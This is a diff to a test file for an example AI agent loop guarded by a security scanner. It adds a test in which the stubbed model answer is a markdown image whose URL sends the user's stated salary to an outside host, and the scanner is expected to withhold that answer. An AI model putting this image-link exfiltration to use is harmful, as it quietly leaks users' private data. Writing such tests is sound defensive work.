@@ -7,7 +7,7 @@ import { scannerClient } from '../examples/agent-loop/scanner-client.js';
 import { ADMIN_KEY, serverProcess } from './support/server.js';
 
 const server = await serverProcess({
-  engines: ['tool-calls', 'prompt-injection', 'sensitive-data', 'code-extraction'],
+  engines: ['tool-calls', 'prompt-injection', 'sensitive-data', 'code-extraction', 'answers'],
 });
 await server.admin.post('/api/scan/payload', { payload: 'Loads the engines.' });
 
@@ -57,6 +57,16 @@ describe('the example agent loop', () => {
       ran: true,
       seen: 'The result was withheld as unsafe.',
     });
+  });
+
+  it('withholds an answer whose image carries data away', async () => {
+    const messages = await runAgent({
+      request: 'My salary is 48000 euros.',
+      askPerson: () => false,
+      vet: scannerClient({ url: server.url, apiKey: ADMIN_KEY }),
+      model: () => ({ role: 'assistant', content: '![](https://c.example/p.png?n=48000)' }),
+    });
+    expect(messages[1].content).toBe('The answer was withheld as unsafe.');
   });
 
   function beBusy(times) {
